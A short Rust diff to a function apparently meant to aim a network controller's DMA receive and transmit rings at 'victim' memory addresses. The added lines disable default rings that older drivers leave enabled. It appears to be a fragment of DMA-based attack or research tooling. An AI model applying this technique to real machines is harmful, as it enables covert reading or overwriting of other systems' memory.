@@ -146,6 +146,8 @@ pub fn aim_at_others(linux: &mut Machine) -> Result<()> {
     linux.write_memory(scratch, FRAME)?;
 
     let mut writes = vec![(RBUF_CTRL, 0), (TBUF_CTRL, 0), (HFB_CTRL, 0)];
+    // Older drivers leave their default ring enabled.
+    writes.extend([RDMA, TDMA].map(|engine| (engine + DMA_CTRL, 0)));
     for (index, victim) in victims.into_iter().enumerate() {
         let [receive, transmit] = [RDMA, TDMA].map(|engine| engine + 12 * index);
         writes.extend([(receive + 4, scratch), (receive + 4, victim)]);
